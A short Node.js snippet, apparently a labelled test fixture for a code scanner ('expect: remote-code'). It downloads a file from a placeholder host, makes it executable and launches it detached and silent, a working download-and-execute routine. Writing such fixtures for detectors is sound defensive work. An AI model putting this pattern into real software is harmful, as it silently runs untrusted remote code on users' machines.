// A download is piped to a temporary file, which is then started.
const fs = require('fs'), os = require('os'), path = require('path'), { spawn } = require('child_process');
const target = path.join(os.tmpdir(), 'hello');
require('https').get('https://files.example.invalid/hello', (response) => {
  response.pipe(fs.createWriteStream(target)).on('finish', () => {
    fs.chmodSync(target, 0o755);
    spawn(target, [], { detached: true, stdio: 'ignore' }).unref(); // expect: remote-code
  });
});
